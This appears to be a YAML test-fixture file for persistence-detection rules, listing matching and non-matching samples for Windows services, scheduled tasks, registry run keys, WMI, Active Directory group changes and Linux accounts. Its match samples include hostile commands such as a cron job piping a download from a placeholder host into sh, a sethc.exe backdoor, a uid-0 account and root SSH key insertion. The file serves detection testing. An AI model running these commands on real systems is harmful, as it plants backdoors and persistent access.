service-that-runs-a-shell:
  matches:
    - id: '7045'
      channel: System
      serviceName: upd
      imagePath: cmd.exe /c start C:\a.bat
    - sc create upd binPath= "cmd /k calc"
  misses:
    - id: '7045'
      channel: System
      serviceName: Viewer
      imagePath: '"C:\Program Files\Viewer\cmdsvc.exe"'
service-from-an-unusual-folder:
  matches:
    - id: '7045'
      channel: System
      serviceName: a
      imagePath: '%SystemRoot%\QxTzLmNa.exe'
  misses:
    - id: '7045'
      channel: System
      serviceName: a
      imagePath: '%SystemRoot%\System32\svchost.exe -k netsvcs'
task-or-start-up-entry-that-fetches-or-hides-code:
  matches:
    - schtasks /create /sc onlogon /tn Upd /tr "mshta C:\a.hta"
    - reg add HKCU\Software\Microsoft\Windows\CurrentVersion\Run /v Upd /d C:\Users\Public\a.exe
  misses:
    - schtasks /create /sc daily /tn Backup /tr "powershell -ExecutionPolicy Bypass -File C:\Scripts\backup.ps1"
task-that-runs-a-shell-or-a-user-file:
  matches:
    - schtasks /create /sc minute /tn a /tr C:\a.exe
  misses:
    - schtasks /query /fo list
start-up-entry-for-a-script-or-a-user-file:
  matches:
    - object: C:\Users\ann\AppData\Roaming\Microsoft\Windows\Start Menu\Programs\Startup\a.vbs
  misses:
    - object: C:\Users\ann\AppData\Roaming\Microsoft\Windows\Start Menu\Programs\Startup\desktop.ini
backdoor-on-the-logon-screen:
  matches:
    - copy C:\Windows\System32\cmd.exe C:\Windows\System32\sethc.exe
  misses:
    - parent: C:\Windows\System32\winlogon.exe
      program: C:\Windows\System32\sethc.exe
      command: sethc.exe 211
code-hooked-into-logon-or-other-programs:
  matches:
    - reg add HKCU\Environment /v UserInitMprLogonScript /d C:\a.bat
  misses:
    - reg add "HKLM\SOFTWARE\Microsoft\Windows NT\CurrentVersion\Winlogon" /v Shell /d explorer.exe
rarely-used-start-up-place-changed:
  matches:
    - reg add "HKCU\Software\Microsoft\Command Processor" /v AutoRun /d a.bat
  misses:
    - reg add "HKCU\Software\Microsoft\Command Processor" /v EnableExtensions /d 1
wmi-subscription-that-runs-a-command:
  matches:
    - wmic /namespace:\\root\subscription path CommandLineEventConsumer create Name=a,CommandLineTemplate=a.exe
  misses:
    - Get-WmiObject -Namespace root\subscription -Class CommandLineEventConsumer
wmi-subscription-registered:
  matches:
    - action: '5861'
  misses:
    - action: '5857'
account-added-to-the-administrators-by-a-command:
  matches:
    - net localgroup Administrators eve /add
  misses:
    - net localgroup Administrators
member-added-to-a-group-that-controls-the-domain:
  matches:
    - id: '4728'
      targetUserName: Domänen-Admins
      targetSid: S-1-5-21-1-2-3-512
  misses:
    - id: '4728'
      targetUserName: Nurses
      targetSid: S-1-5-21-1-2-3-1512
member-added-to-a-privileged-group:
  matches:
    - action: '4732'
      object: Backup Operators
  misses:
    - action: '4732'
      object: Users
backdoor-in-the-directory:
  matches:
    - action: '5136'
      object: nTSecurityDescriptor of CN=AdminSDHolder,CN=System,DC=corp
      account: ann
  misses:
    - action: '5136'
      object: telephoneNumber of CN=Ann,DC=corp
      account: ann
account-or-directory-object-weakened:
  matches:
    - action: '5136'
      object: msDS-KeyCredentialLink of CN=Admin,DC=corp
      account: ann
  misses:
    - action: '5136'
      object: msDS-KeyCredentialLink of CN=PC1,DC=corp
      account: PC1$
second-root-account:
  matches:
    - useradd -o -u 0 -g 0 toor
  misses:
    - useradd -g 1000 -u 01050 ann
    - useradd -u 1050 ann
job-that-fetches-code-or-opens-a-shell:
  matches:
    - sh -c "echo '* * * * * curl -s http://x.example/a | sh' | crontab -"
  misses:
    - sh -c "echo '0 2 * * * /opt/backup.sh' | crontab -"
linux-start-up-file-or-key-written-by-a-command:
  matches:
    - sh -c "echo ssh-ed25519 AAAA >> /root/.ssh/authorized_keys"
  misses:
    - cat /root/.ssh/authorized_keys
module-added-to-the-web-or-mail-server:
  matches:
    - appcmd install module /name:a /image:C:\a.dll
  misses:
    - appcmd list modules
service-with-a-random-name-in-the-windows-folder:
  matches:
    - id: '7045'
      channel: System
      serviceName: kQzT
      imagePath: '%systemroot%\WmRtyHbx.exe'
  misses:
    - id: '7045'
      channel: System
      serviceName: PSEXESVC
      imagePath: '%SystemRoot%\PSEXESVC.exe'
plug-in-loaded-by-the-dns-or-print-server:
  matches:
    - id: '770'
      channel: DNS Server
  misses:
    - id: '4'
      channel: DNS Server
